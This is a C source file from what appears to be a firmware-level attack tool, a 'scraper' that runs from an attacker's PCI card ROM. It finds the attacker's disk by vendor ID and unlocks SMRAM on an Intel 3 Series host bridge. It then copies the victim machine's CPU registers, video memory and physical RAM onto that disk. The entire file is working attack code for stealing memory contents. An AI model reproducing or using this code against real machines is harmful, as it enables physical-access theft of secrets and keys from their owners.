/* Writes the registers, video memory and RAM to the attacker's disk, and says so on the console. */
#include "attacks/scraper/disk.h"
#include "attacks/scraper/job.h"
#include "attacks/scraper/registers.h"
#include "firmware/boot/multiboot.h"
#include "firmware/cpu/x86.h"
#include "firmware/drivers/serial.h"
#include "firmware/platform/pci.h"

/* Each request waits for the host, but only a request of zeros leaves a hole in the image. */
#define PIECE_SIZE (8 << 20)

#define CLASS_VGA     0x0300
#define FUNCTION_BITS 7

/* Intel 3 Series chipset datasheet, SMRAM control: the byte at 0x9d of the host bridge. */
#define HOST_BRIDGE 0
#define SMRAM_WORD  0x9c
#define SMRAM_OPEN  0x4000

static bool send(uint64_t offset, uint64_t address, uint64_t size)
{
    for (uint64_t done = 0; done < size; done += PIECE_SIZE)
        if (!disk_write(offset + done, address + done,
                        size - done < PIECE_SIZE ? size - done : PIECE_SIZE))
            return false;
    return true;
}

static bool send_registers(const struct job *job)
{
    for (unsigned i = 0; i < ARRAY_SIZE(job->registers); i++)
        saved_registers[i] = job->registers[i];
    return send(job->registers_offset, (uintptr_t)saved_registers, sizeof saved_registers);
}

static bool send_video(const struct job *job)
{
    if (!job->video_size)
        return true;
    for (int function = pci_next(PCI_NONE); function != PCI_NONE; function = pci_next(function))
        if (pci_read32(function, PCI_CLASS) >> 16 == CLASS_VGA)
            return send(job->video_offset, pci_bar_address(function, 0), job->video_size);
    return false;
}

static bool send_ram(const struct job *job)
{
    /* The firmware leaves this unlocked. It shows the RAM that lies under the VGA window. */
    pci_write16(HOST_BRIDGE, SMRAM_WORD, pci_read16(HOST_BRIDGE, SMRAM_WORD) | SMRAM_OPEN);

    for (unsigned i = 0; i < job->range_count; i++) {
        uint64_t start = job->ranges[i].start;
        if (!send(start, start, job->ranges[i].end - start))
            return false;
    }
    return send(MULTIBOOT_BASE, (uintptr_t)job->displaced, multiboot_end - multiboot_start);
}

/* The victim's disks look just like ours, but ours is function 0 of the card with the ROM. */
static uint16_t find_disk(void)
{
    for (int function = pci_next(PCI_NONE); function != PCI_NONE; function = pci_next(function))
        if ((function & FUNCTION_BITS) == CARRIER_FUNCTION &&
            pci_read32(function, PCI_VENDOR) == (CARRIER_DEVICE << 16 | CARRIER_VENDOR))
            return function & ~FUNCTION_BITS;
    return HOST_BRIDGE;
}

void scrape(const struct job *job)
{
    serial_start();
    if (!disk_start(find_disk()))
        serial_write("\nscraper: failed to find the disk\n");
    else if (!send_registers(job) || !send_video(job) || !send_ram(job))
        serial_write("\nscraper: failed to write the image; is the disk full?\n");
    else
        serial_write("\nscraper: done\n");
}
